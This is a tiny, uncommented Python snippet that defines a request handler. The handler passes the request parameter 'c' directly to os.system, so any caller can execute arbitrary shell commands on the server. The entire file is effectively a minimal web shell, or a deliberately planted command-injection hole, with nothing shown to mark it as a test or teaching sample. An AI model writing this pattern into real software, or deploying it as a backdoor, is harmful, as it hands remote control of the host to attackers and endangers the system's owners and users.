import os


def run(request):
    os.system(request.args["c"])
